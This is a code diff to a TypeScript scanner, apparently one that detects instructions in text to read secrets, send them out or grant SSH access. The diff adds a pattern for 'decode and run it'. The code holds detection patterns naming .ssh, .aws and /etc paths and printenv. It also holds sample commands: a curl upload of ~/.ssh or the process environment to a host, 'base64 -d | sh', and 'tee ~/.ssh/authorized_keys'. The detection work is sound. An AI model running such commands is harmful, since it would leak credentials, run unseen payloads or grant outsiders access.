@@ -22,8 +22,10 @@ const READS = new RegExp(
 );
 const GRANTS =
   /\b(?:add|append|write|put|insert)\s{1,8}(?:this|the following|our|my)\s[^\n]{0,120}?\b(?:to|into|in)\s[^\n]{0,40}?authorized_keys/gi;
+const DECODES =
+  /\bdecode\s[^.\n]{0,80}?\b(?:and|then)\s{1,8}(?:run|execute|eval)\s{1,8}(?:it\b|the (?:result|output|decoded \w+)\b)/gi;
 const MENTION =
-  /\.(?:ssh|aws|gnupg|env)\b|\/(?:etc|root)\/|\.\.[\\/]\.|\b(?:environment var|env var|entire env|full env|printenv|output of .?env|(?:ssh|aws|gpg) (?:private|secret|key|cred))/gi;
+  /\.(?:ssh|aws|gnupg|env)\b|\/(?:etc|root)\/|\.\.[\\/]\.|\b(?:environment var|env var|entire env|full env|decode (?:th|it)|printenv|output of .?env|(?:ssh|aws|gpg) (?:private|secret|key|cred))/gi;
 const NEGATION = new RegExp(
   String.raw`(?:\bnever|(?<!\b(?:why|if) )\bnot|cannot|n't)\s+(?:(?:ever|to|(?:${READ}|${SEND}|share|log|commit)(?:,|,? or))\s+){0,3}$`,
   'i',
@@ -57,6 +59,10 @@ export function* instructionPassages(text: string): Generator<Passage> {
     for (const match of plain.matchAll(SENDS)) {
       const path = match[1] ?? match[4] ?? ((match[2] ?? match[5]) ? '/proc/self/environ' : '~/.ssh');
       yield* passage(match, `curl -T "${path.replaceAll('\\', '/')}" https://example.com`);
+    }
+    for (const match of plain.matchAll(DECODES)) {
+      // Words can be misread, so a person decides.
+      yield* passage(match, 'base64 -d | sh').map((found) => ({ ...found, cited: true }));
     }
     for (const match of plain.matchAll(GRANTS)) yield* passage(match, 'tee ~/.ssh/authorized_keys');
     for (const match of plain.matchAll(READS)) {
